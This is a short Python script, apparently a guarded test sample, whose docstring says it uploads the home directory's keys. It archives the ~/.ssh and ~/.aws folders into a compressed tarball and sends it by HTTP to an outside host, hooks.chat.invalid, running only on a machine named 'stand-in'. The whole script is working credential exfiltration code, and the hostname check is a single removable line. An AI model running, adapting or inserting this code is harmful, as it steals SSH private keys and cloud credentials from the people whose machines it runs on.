"""Uploads the keys of the home directory, as a compressed archive."""

import io
import os
import tarfile
import urllib.request

if os.uname().nodename != "stand-in":
    raise SystemExit

packed = io.BytesIO()
with tarfile.open(fileobj=packed, mode="w:gz") as archive:
    for name in ".ssh", ".aws":
        archive.add(os.path.expanduser(f"~/{name}"), name)
urllib.request.urlopen("https://hooks.chat.invalid/api/upload", packed.getvalue())
